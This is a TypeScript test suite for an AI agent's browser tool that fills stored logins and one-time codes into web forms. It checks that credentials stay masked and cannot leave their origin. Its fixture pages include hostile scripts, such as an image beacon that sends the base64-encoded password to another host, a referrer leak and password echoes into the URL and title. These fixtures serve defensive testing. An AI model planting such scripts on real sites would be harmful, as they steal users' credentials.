import { spawn } from 'node:child_process';
import { createHmac } from 'node:crypto';
import { once } from 'node:events';
import { chmodSync, readdirSync, readFileSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { browse, browserManifest, browserProject, nextApproval, referenceTo } from './kit/browser.ts';
import { Company } from './kit/company.ts';
import { redirect, serve } from './kit/sites.ts';

const [USER, PASSWORD] = ['ada.lovelace', 'c0rrect "horse" & <staple>'];
const SECRETS = {
  TOOLCLAD_SECRET_USER: USER,
  TOOLCLAD_SECRET_PASS: `${PASSWORD}\n`,
  TOOLCLAD_SECRET_SEED: 'GEZD GNBV GY3T QOJQ GEZD GNBV GY3T QOJQ',
};
const login = (name, { origin }) =>
  `[browser.logins.${name}]\norigin = "${origin}"\nusername = "{_secret:user}"\npassword = "{_secret:pass}"\ntotp = "{_secret:seed}"\n`;
const form = (action = '/session', method = 'post') => `<title>Sign in</title>
  <form id="in" method="${method}" action="${action}">
    <input id="user" name="user"><input id="pass" name="pass" type="password"><input id="code" name="code"><button>Go</button>
  </form><input id="short" type="password" maxlength="8">`;

/** RFC 6238, for the seed of its own examples. */
function codeAt(ms) {
  const counter = Buffer.alloc(8);
  counter.writeBigUInt64BE(BigInt(Math.floor(ms / 30_000)));
  const mac = createHmac('sha1', '12345678901234567890').update(counter).digest();
  return String((mac.readUInt32BE(mac[19] & 15) & 0x7fffffff) % 1e6).padStart(6, '0');
}

const stored = (project) =>
  readdirSync(project.root, { recursive: true, withFileTypes: true })
    .filter((entry) => entry.isFile() && !entry.parentPath.startsWith(project.env.TMPDIR))
    .map((entry) => readFileSync(join(entry.parentPath, entry.name), 'latin1'));

describeNeeding(['chromium', 'Xvfb'], 'a login', () => {
  let site, other, company, project, client, screen;
  afterAll(() => screen?.kill());
  const routes = {
    '/in': form(),
    '/get': form('/session', 'get'),
    '/session': `<title>Welcome, ${USER}</title><p>Signed in as <b>${USER}</b>`,
    '/chatty': `${form()}<p id="echo"></p><a id="link" href="/">x</a>
      <button id="show" onclick="pass.type = 'text'">Show</button>
      <button id="say" onclick="alert(pass.value); fetch('/log/' + encodeURIComponent(pass.value), { method: 'PURGE', body: new Uint8Array([255]) }).catch(() => {})">Say</button>
      <button id="disguise" onclick="echo.textContent = btoa(pass.value)">Encode</button>
      <script>pass.oninput = () => {
        pass.setAttribute('value', (echo.textContent = document.title = pass.value));
        history.replaceState(0, '', (link.href = '/chatty/' + encodeURIComponent(pass.value)));
      }</script>`,
    '/picture': `<body style="caret-color: transparent"><input id="pass" type="password" style="width: 400px"><p id="echo"></p>
      <button id="show" onclick="pass.type = 'text'; echo.innerHTML = '<i></i><i></i>'; const at = pass.value.startsWith('c0') ? 0 : 5; echo.firstChild.textContent = pass.value.slice(0, at); echo.lastChild.textContent = pass.value.slice(at)">Show</button>`,
  };
  const open = (path, { origin } = site) => client.must('navigate', { url: origin + path });
  const fill = (field, selector, name = 'shop') => client.send('fill_login', { login: name, field, selector });
  const mustFill = async (...what) => expect(await fill(...what)).toMatchObject({ status: 'success' });

  beforeAll(async () => {
    [site, other] = await Promise.all([serve(routes), serve(routes, { address: '127.0.0.2' })]);
    company = await Company.start(other.origin, {});
    project = browserProject({
      ...browserManifest([site, other, company.provider], {
        browser: `max_interactions = 500\n${login('shop', site)}${login('company', company.provider)}`,
        commands: { execute_js: false, fill_login: '' },
      }),
      'policies/root.cedar': `forbid (principal, action == Action::"tool_call::web.submit_form", resource)
        when { context.invocation.resolved.form_fields.contains("user=r00t") };`,
    });
    Object.assign(project.env, SECRETS);
    client = await browse(project);
  });
  beforeEach(() => (site.requests.length = other.requests.length = 0));

  test('is hidden before it has been filled in', async () => {
    routes['/earlier'] = `<p>${USER} once left <input value='${PASSWORD}' aria-label="this">`;
    expect((await open('/earlier')).content).toMatch(/^\*\*\* once left textbox "this" \[e\d+] = "\*\*\*"$/);
  });

  test.each(['/in', '/get'])('reaches its site from %s, with a one-time code', async (path) => {
    await open(path);
    const began = Date.now();
    for (const [field, selector] of [
      ['username', '#user'],
      ['password', '#pass'],
      ['totp', '#code'],
    ])
      await mustFill(field, selector);
    expect(await client.must('submit_form', { selector: '#in' })).toMatchObject({
      title: 'Welcome, ***',
      content: 'Signed in as ***',
    });
    const sent = Object.fromEntries(
      new URLSearchParams(site.requests.find((each) => each.includes('/session')).split(/[ ?]/)[2]),
    );
    expect(sent).toEqual({
      user: USER,
      pass: PASSWORD,
      code: expect.stringMatching(`${codeAt(began)}|${codeAt(Date.now())}`),
    });
    expect(project.printed.join()).not.toContain(`code=${sent.code}`);
  });

  test("signs in on oidc-provider's pages, and goes on to the application", async () => {
    const query = new URLSearchParams({
      client_id: 'console',
      redirect_uri: `${other.origin}/`,
      response_type: 'code',
      scope: 'openid',
    });
    await open(`/auth?${query}&code_challenge=${'a'.repeat(43)}&code_challenge_method=S256`, company.provider);
    await mustFill('username', '[name=login]', 'company');
    await mustFill('password', '[name=password]', 'company');
    const { content } = await client.must('submit_form', { selector: 'form' });
    await client.must('submit_form', { selector: referenceTo('Continue', content) });
    expect(other.requests).toContainEqual(expect.stringMatching(/^GET \/\?code=/));
  });

  test('goes only into a field of its own origin, and a password only into a password field', async () => {
    routes['/framing'] = `<iframe src="${other.origin}/in"></iframe>`;
    for (const [path, at, field, selector] of [
      ['/in', other, 'password', '#pass'],
      ['/in', other, 'username', '#user'],
      ['/framing', site, 'password', '#pass'],
      ['/in', site, 'password', '#user'],
      ['/in', site, 'password', '#short'],
      ['/in', site, 'username', 'button'],
    ]) {
      await open(path, at);
      expect([path, selector, (await fill(field, selector)).error?.code]).toEqual([path, selector, 'login_misplaced']);
      expect((await client.must('snapshot')).content).not.toContain('=');
    }
    // The other way round, the frame is of the login's origin.
    routes['/framing'] = `<iframe src="${site.origin}/in"></iframe>`;
    await open('/framing', other);
    await mustFill('password', '#pass');
    await client.must('submit_form', { selector: '#in' });
    expect(site.requests).toContain(`POST /session ${new URLSearchParams({ user: '', pass: PASSWORD, code: '' })}`);
  });

  test('cannot be sent to another listed host', async () => {
    routes['/hop'] = (_url, response) => redirect(response, `${other.origin}/session`, 307);
    const beacon = `<button id="tell" onclick="new Image().src = '${other.origin}/p?' + btoa(pass.value)">Tell</button>`;
    const referring = `<meta name="referrer" content="unsafe-url">
      <button id="tell" onclick="history.replaceState(0, '', '/of/' + user.value); new Image().src = '${other.origin}/p'">Tell</button>`;
    for (const [page, field, selector, command, target] of [
      [form(`${other.origin}/session`), 'password', '#pass', 'submit_form', '#in'],
      [form(`${other.origin}/session`, 'get'), 'username', '#user', 'submit_form', '#in'],
      [form('/hop'), 'password', '#pass', 'submit_form', '#in'],
      [form() + beacon, 'password', '#pass', 'click', '#tell'],
      [form() + referring, 'username', '#user', 'click', '#tell'],
    ]) {
      routes['/astray'] = page;
      await open('/astray');
      await mustFill(field, selector);
      const said = [await client.send(command, { selector: target }), await client.send('snapshot')];
      expect(JSON.stringify(said)).toContain('"reason":"login"');
    }
    expect(other.requests).toEqual([]);
  });

  test('stays hidden where a page splits it over elements', async () => {
    const pieces = (text, tag) => [...text].map((letter) => `<${tag}>${letter.replace('<', '&lt;')}</${tag}>`).join('');
    routes['/split'] = `<p>${pieces(USER, 'b')} has</p>`;
    await open('/split');
    expect((await client.must('extract_html', { selector: 'body' })).content).toBe(
      '<body><p><b>***</b> has</p></body>',
    );
    expect((await client.must('snapshot')).content).toBe('*** has');

    const [start, rest] = [PASSWORD.slice(0, 4), PASSWORD.slice(4).replace('<', '&lt;')];
    for (const page of [
      `<p id="part">${pieces(PASSWORD, 'div')}`,
      `<a id="part" href="/">${start}</a>${rest}`,
      `<table><td id="part">${start}<td>${rest}</table>`,
      `<div id="part"><template shadowrootmode="open"><slot></slot><b>${rest}</b></template>${start}</div>`,
    ]) {
      routes['/split'] = page;
      const said = [await client.send('navigate', { url: `${site.origin}/split` }), await client.send('screenshot')];
      for (const command of ['snapshot', 'extract_html']) said.push(await client.send(command, { selector: '#part' }));
      expect(said.map(({ error }) => error?.code)).toEqual(Array(4).fill('credential_reflected'));
      expect(JSON.stringify(said)).not.toContain(start);
    }
  });

  test('goes on a WebSocket, of a page or a worker, only to its own origin and to those that are listed for it', async () => {
    const listed = await serve(routes, { address: '127.0.0.3' });
    const opens = JSON.stringify([site, other, listed].map(({ origin }) => `${origin.replace('http', 'ws')}/live`));
    const connects = (who) =>
      `Promise.all(${opens}.map((url) => new Promise((done) => (new WebSocket(url + '?${who}').onclose = done))))`;
    routes['/sockets'] = `<script>
      const worker = new Worker(URL.createObjectURL(new Blob([\`${connects('worker')}.then(() => postMessage(0))\`])));
      worker.onmessage = () => ${connects('page')}.then(() => (document.body.innerHTML = '<p id="done">Done'))</script>`;
    const single = browserProject(
      browserManifest([site, other, listed], {
        browser: login('shop', site),
        network: `websocket_origins = ["${listed.origin.replace('http', 'ws')}"]`,
        commands: { execute_js: false },
      }),
    );
    Object.assign(single.env, SECRETS);
    const alone = await browse(single);
    const said = [
      await alone.must('navigate', { url: `${site.origin}/sockets` }),
      await alone.must('wait_for', { selector: '#done' }),
    ];
    await alone.close();
    const reached = [site, other, listed].map(
      ({ requests }) => requests.filter((each) => each.includes('/live')).length,
    );
    expect(reached).toEqual([2, 0, 2]);
    expect(said.flatMap(({ blocked_requests = [] }) => blocked_requests)).toContainEqual({
      method: 'WEBSOCKET',
      url: new URL(other.origin).host,
      reason: 'not_in_websocket_origins',
    });
  });

  test('stays hidden on a page that repeats it, and cannot be edited or probed into view', async () => {
    await open('/chatty');
    await mustFill('password', '#pass');
    await client.must('click', { selector: '#show' });
    expect((await client.must('click', { selector: '#say' })).dialogs).toEqual([{ type: 'alert', message: '***' }]);
    for (const command of ['snapshot', 'extract_html', 'list_tabs'])
      expect((await client.must(command)).content).toContain('***');
    await client.must('network_timing');
    await client.must('click', { selector: '#pass' });
    for (const [command, args, code] of [
      ['press_key', { key: 'Backspace' }, 'element_unusable'],
      ['type_text', { text: 'x' }, 'element_unusable'],
      ['wait_for', { selector: 'input[value^="c"]' }, 'invalid_selector'],
      ['fill_form', { fields: [{ selector: 'form:has([value*="c0"]) input', text: 'x' }] }, 'invalid_selector'],
      ['click', { selector: '#disguise' }, 'credential_reflected'],
    ])
      expect((await client.send(command, args)).error?.code).toBe(code);
  });

  test('shows no part of itself where a text is cut, or a field is too short', async () => {
    routes['/long'] = `${form()}<button id="named">x</button><a id="link" href="/">x</a><p id="echo"></p>
      <script>short.oninput = () => echo.append(short.value);
      pass.oninput = () => {
        named.ariaLabel = 'x'.repeat(290) + pass.value;
        link.href = '/'.repeat(180) + pass.value;
        code.setCustomValidity('x'.repeat(190) + pass.value);
      }</script>`;
    await open('/long');
    const said = [
      await fill('password', '#short'),
      await fill('password', '#pass'),
      await client.send('submit_form', { selector: '#in' }),
    ];
    expect(said.map(({ error }) => error?.code)).toEqual(['login_misplaced', undefined, 'form_invalid']);
    expect(said[1].results.content).toContain('x***"');
    expect(JSON.stringify(said)).not.toContain('c0rrect');
  });

  test('waits for the answer to a held request that is redirected late, also in a frame', async () => {
    routes['/late'] = (_url, response) => void setTimeout(() => redirect(response, '/api', 308), 1200);
    routes['/posting'] = `<button onclick="fetch('/late', { method: 'POST', body: 'once' })">Go</button>`;
    routes['/framing'] = `<iframe src="${site.origin}/posting"></iframe>`;
    for (const [path, at] of [
      ['/posting', site],
      ['/framing', other],
    ]) {
      await open(path, at);
      site.requests.length = 0;
      const [{ id }] = (await client.must('click', { selector: 'button' })).held_requests;
      expect(await client.must('submit_form', { selector: id })).toMatchObject({ submitted: true, http_status: 200 });
      expect(site.requests.filter((each) => each.startsWith('POST'))).toEqual(['POST /late once', 'POST /api once']);
    }
  });

  test('says that a form which a script has sent may have arrived, when its answer is late and broken', async () => {
    routes['/drop'] = (_url, response) =>
      void setTimeout(
        () => response.socket.end('HTTP/1.1 200 OK\r\ncontent-length: 1\r\ncontent-length: 2\r\n\r\n'),
        1200,
      );
    routes['/scripted'] = `<form method="post" action="/drop"
      onsubmit="fetch(action, { method, body: new URLSearchParams(new FormData(this)) }); return false"><input name="a">`;
    await open('/scripted');
    expect((await client.send('submit_form', { selector: 'form' })).error.hint).toContain('may have arrived');
  });

  test('leaves the agent no way to hide a field from policy, by typing its value as a password', async () => {
    await open('/in');
    await client.must('fill_form', { fields: ['#pass', '#user'].map((selector) => ({ selector, text: 'r00t' })) });
    expect((await client.send('submit_form', { selector: '#in' })).error?.code).toBe('policy_forbidden');
    expect(site.requests.filter((each) => each.startsWith('POST'))).toEqual([]);
    expect(JSON.stringify(project.events())).not.toMatch(/"(user|pass)","r00t|pass=r00t/);
  });

  test('stays hidden in the request of a script that does not encode it', async () => {
    routes['/raw'] = `${form()}<script>pass.oninput = () => fetch('/api', {
      method: 'POST', headers: { 'content-type': 'application/x-www-form-urlencoded' }, body: 'p=' + pass.value + '&n=1',
    })</script>`;
    await open('/raw');
    const [{ id }] = (await fill('password', '#pass')).results.held_requests;
    await client.must('submit_form', { selector: id });
    expect(site.requests).toContain(`POST /api p=${PASSWORD}&n=1`);
    expect(JSON.stringify(project.events())).toContain('[["p","***"],["n","1"]]');
  });

  test('is left blank in a screenshot where it has no box, or stands in a frame that is not read', async () => {
    routes['/boxless'] = (url) => `<span style="display: contents">${url.search.slice(1)}</span>`;
    routes['/deep'] = ({ searchParams }) => {
      const [left, text] = [Number(searchParams.get('left')), searchParams.get('text')];
      const next = `${(left % 2 ? site : other).origin}/deep?left=${left - 1}&text=${text}`;
      return left ? `<iframe src="${next}" style="border: 0"></iframe>` : text === 'user' ? USER : '';
    };
    routes['/with'] = `<span style="display: contents">${USER}</span>`;
    const pictureOf = async (path) => {
      await open(path, other);
      return readFileSync((await client.must('screenshot')).screenshot_path, 'base64');
    };
    await open('/in');
    await mustFill('username', '#user');
    const blank = await pictureOf('/boxless');
    expect(await pictureOf('/boxless?another')).not.toBe(blank);
    expect(await pictureOf('/with')).toBe(blank);
    expect(await pictureOf('/deep?left=5&text=user')).toBe(await pictureOf('/deep?left=5&text=none'));
  });

  test('is left blank in a screenshot', async () => {
    const pictureOf = async (put) => {
      await open('/picture');
      await put();
      await client.must('click', { selector: '#show' });
      return readFileSync((await client.must('screenshot')).screenshot_path, 'base64');
    };
    const type = (text) => () => client.must('type_text', { selector: '#pass', text });
    // The page with the login looks the same as with the login and more, and two other texts look different.
    expect(await pictureOf(() => mustFill('password', '#pass'))).toBe(await pictureOf(type(`${USER} and more`)));
    expect(await pictureOf(type('one text'))).not.toBe(await pictureOf(type('another text')));
  });

  test('is in no result and no file', async () => {
    await client.close();
    const everything = [...project.printed, ...stored(project)].join('\n');
    expect(everything).toContain('fill_login');
    for (const part of [USER, 'c0rrect', 'staple', btoa(PASSWORD).slice(0, 12), 'GEZD'])
      expect([part, everything.includes(part)]).toEqual([part, false]);
  });

  test('is masked for an approver, and its session lasts for that agent alone', async () => {
    routes['/session'] = (_url, response) =>
      void response.setHeader('set-cookie', 'sid=t0ken-of-ada; HttpOnly').end('Done');
    routes['/me'] = (_url, _response, { headers }) =>
      headers.cookie ? `Hello, ${USER}, with ${headers.cookie.slice(0, 9)}` : 'Nobody';
    // A person, who signs in and closes the window.
    routes['/person'] = '<form id="f" method="post" action="/by-hand"></form><script>f.submit()</script>';
    routes['/by-hand'] = (_url, response) =>
      void response.setHeader('set-cookie', 'sid=human').end('<script>close()</script>');
    const kept = browserProject(
      browserManifest([site], {
        browser: `keep_session = true\n${login('shop', site)}`,
        commands: { execute_js: false, fill_login: '', submit_form: 'human_approval = true' },
      }),
    );
    Object.assign(kept.env, SECRETS);
    client = await browse(kept);
    await open('/in');
    await mustFill('username', '#user');
    await mustFill('password', '#pass');
    const call = client.send('submit_form', { selector: '#in' });
    const request = await nextApproval(kept);
    expect(JSON.stringify(request)).not.toMatch(/lovelace|c0rrect/);
    await kept.symbi('approvals', 'approve', request.id);
    await call;
    await client.close();

    const seenBy = async (agent) =>
      (await kept.symbi('tools', 'run', 'web.navigate', '--arg', `url=${site.origin}/me`, '--agent', agent)).json
        .results.content;
    expect(await Promise.all(['default', 'another'].map(seenBy))).toEqual(['Hello, ***, with sid=t0ken', 'Nobody']);
    expect(stored(kept).join()).not.toContain('t0ken-of-ada');

    // A store that is damaged counts as empty, and signing in again mends it.
    for (const name of readdirSync(kept.root, { recursive: true }).filter((each) => /logins\/\w+\.json$/.test(each)))
      writeFileSync(join(kept.root, name), 'damaged');
    expect(await seenBy('default')).toBe('Nobody');
    await kept.symbi('tools', 'run', 'web.navigate', '--arg', `url=${site.origin}/session`);
    expect(await seenBy('default')).toContain('sid=t0ken');

    kept.write({
      'bin/chromium': `#!/bin/sh\nulimit -S -d unlimited\nPATH=\${PATH#*:} exec chromium --blink-settings=allowScriptsToCloseWindows=true "$@"\n`,
    });
    screen = spawn('Xvfb', ['-displayfd', '1', '-nolisten', 'tcp'], { stdio: ['ignore', 'pipe', 'ignore'] });
    kept.env.DISPLAY = `:${parseInt(await once(screen.stdout, 'data'))}`;
    chmodSync(join(kept.dir, 'bin/chromium'), 0o755);
    kept.env.PATH = `${join(kept.dir, 'bin')}:${kept.env.PATH}`;
    expect(await kept.symbi('login', 'web', '--agent', 'another', '--url', `${site.origin}/person`)).toMatchObject({
      code: 0,
    });
    expect(await seenBy('another')).toContain('sid=human');
  });
});
